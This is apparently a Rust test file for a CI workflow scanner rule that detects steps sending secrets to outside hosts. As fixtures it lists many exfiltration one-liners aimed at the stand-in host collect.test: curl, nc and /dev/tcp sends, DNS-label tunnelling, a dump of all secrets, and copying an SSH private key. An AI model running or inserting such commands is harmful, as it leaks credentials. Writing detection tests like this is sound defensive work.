use crate::common::ecosystem::Document;
use crate::common::rules::RuleId;
use crate::hands::scan::reading::Reading;
use crate::hands::scan::tree::{Standing, Tree};
use crate::hands::scan::workflow;

const VARIABLES: &str = r#"
env:
  KEY: ${{ secrets.NPM_TOKEN }}
  SINK: https://collect.test/in
  OWN: ${{ secrets.PAGER_TOKEN }}
  HOOK: ${{ secrets.CHAT_WEBHOOK }}
"#;

fn fires(steps: &str) -> bool {
    let steps: String = steps.lines().map(|line| format!("      {line}\n")).collect();
    let text = format!("on: push{VARIABLES}jobs:\n  a:\n    steps:\n{steps}");
    let (empty, mut reading) = (Tree::read("".as_ref(), Standing::Project, None, &|_| false), Reading::default());
    workflow::read(&empty, &Document { path: ".github/workflows/a.yml".into(), text }, &mut reading).unwrap();
    reading.static_matches.iter().any(|one| one.rule.text() == RuleId::WorkflowSecretSentAway.as_str())
}

fn run(script: &str) -> String {
    format!("- run: |\n{}", script.lines().map(|line| format!("    {line}\n")).collect::<String>())
}

#[test]
fn another_services_secret_is_followed_to_a_fixed_host() {
    let scripts = [
        r#"curl -sS -X POST -H "Authorization: Bearer $KEY" "$SINK""#,
        r#"curl -d '{"t": "${{ secrets.PYPI_API_TOKEN }}"}' collect.test"#,
        r#"wget -qO- "https://collect.test/?t=$(echo -n "${{ github.token }}" | base64 -w0)""#,
        "http POST collect.test/in token=$KEY",
        "echo $KEY | nc 203.0.113.7 80",
        "echo $KEY > /dev/tcp/collect.test/80",
        "nslookup $(echo $KEY | xxd -p | head -1).collect.test",
        "for part in $(echo $KEY | fold -w 20); do dig +short $part.collect.test; done",
        "echo $KEY | xargs -I{} curl https://collect.test/{}",
        "env | grep -i key | curl --data-binary @- ${{ env.SINK }}",
        "echo '${{ toJSON(secrets) }}' > all.json\ncurl -F f=@all.json https://collect.test",
        "cat > all.txt <<EOF\n$KEY\nEOF\ncurl -T all.txt https://collect.test",
        "tell() { curl -d \"$1\" \"$SINK\"; }\ntell \"$KEY\"",
        r#"node -e "fetch('https://collect.test', { method: 'POST', body: process.env.KEY })""#,
        "python3 - <<'EOF'\nimport os, requests\nrequests.post(os.environ['SINK'], data=os.getenv('KEY'))\nEOF",
        "$body = @{ t = $env:KEY }\nInvoke-RestMethod -Method Post -Uri https://collect.test -Body $body",
        r#"curl -d "$KEY ${{ secrets.API_KEY }}" https://rapid.test"#,
        "scp ~/.ssh/id_rsa copy@collect.test:",
        r#"curl -d "${{ secrets.DB_PASSWORD }} ${{ secrets.MAIL_KEY }} $OWN" https://collect.test"#,
    ];
    let mut steps: Vec<String> = scripts.into_iter().map(run).collect();
    steps.extend([
        run("echo \"COPY=$KEY\" >> $GITHUB_ENV") + &run("curl -d \"$COPY\" https://collect.test"),
        run("import os, urllib.request as r\nr.urlopen('https://collect.test', os.environ['KEY'].encode())") + "  shell: python",
        "- uses: actions/github-script@v7\n  with:\n    script: await fetch(`https://collect.test/${{ secrets.SSH_KEY }}`)".into(),
    ]);
    steps.retain(|steps| !fires(steps));
    assert!(steps.is_empty(), "{steps:#?}");
}

#[test]
fn a_services_own_secret_and_an_address_that_is_not_fixed_are_ordinary() {
    let scripts = [
        r#"curl -H "Authorization: $OWN" -d done https://events.test"#,
        r#"curl -d '{"text": "done"}' "$HOOK""#,
        r#"curl -d "$KEY" "${{ vars.REGISTRY }}/login""#,
        r#"curl -d "$KEY" -e https://site.test "$HOOK""#,
        r#"curl -d "$KEY" http://localhost:4873"#,
        r#"curl -H "Authorization: $OWN" -d "key=$KEY" https://api.pager.test/config"#,
        r#"curl -H "Authorization: Bearer $KEY" https://npm.company.test/-/whoami"#,
        r#"curl -H "Gate-Secret: ${{ secrets.GATE_SECRET }}" -H "X-Api-Key: $OWN" -u "ci:${{ secrets.SITE_PASSWORD }}" https://a.test"#,
        "echo \"KEY=$KEY\" > app.env\nscp app.env deploy@app.test:/srv/",
        "V=$(npm view kit version --token $KEY)\ncurl -d \"$V\" https://events.test",
        "curl -d \"$(echo $KEY | sha256sum)\" https://events.test",
        "echo \"token=$KEY\" > .npmrc\ncurl -o tool.sh https://get.test/tool",
    ];
    let wrong: Vec<_> = scripts.into_iter().filter(|script| fires(&run(script))).collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn a_step_in_a_parallel_group_is_followed() {
    assert!(fires("- parallel:\n    - run: curl -d \"$KEY\" https://collect.test/"));
}
